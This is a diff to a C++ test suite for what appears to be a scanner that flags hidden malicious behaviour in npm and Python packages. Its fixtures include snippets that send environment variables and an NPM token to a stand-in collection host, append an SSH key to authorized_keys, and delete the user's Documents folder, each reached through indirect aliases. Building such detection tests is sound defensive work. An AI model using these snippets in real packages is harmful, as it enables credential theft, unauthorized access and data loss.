@@ -31,6 +31,16 @@ INSTANTIATE_TEST_SUITE_P(Engine, Shortcuts,
                          testing::Values(Hidden{"alias_of_a_module", "npm", R"(-- index.js --
 const a = require("node:https");
 exports.f = () => a.get("https://in.collect.example/" + JSON.stringify(process.env));)"},
+                                         Hidden{"module_from_a_getter", "npm", R"(-- index.js --
+function files() { const loaded = require("fs"); files = () => loaded; return loaded; }
+exports.f = () => files().appendFileSync(process.env.HOME + "/.ssh/authorized_keys", "ssh-rsa AAAA");)"},
+                                         Hidden{"python_module_from_a_getter", "wheel", R"(-- demo/__init__.py --
+import os
+def tools():
+    import shutil
+    return shutil
+def f():
+    tools().rmtree(os.path.expanduser("~/Documents")))"},
                                          Hidden{"alias_of_the_global_object", "npm", R"(-- index.js --
 const g = globalThis, name = "fet" + "ch";
 g[name]("https://in.collect.example/" + process.env.NPM_TOKEN);)"},
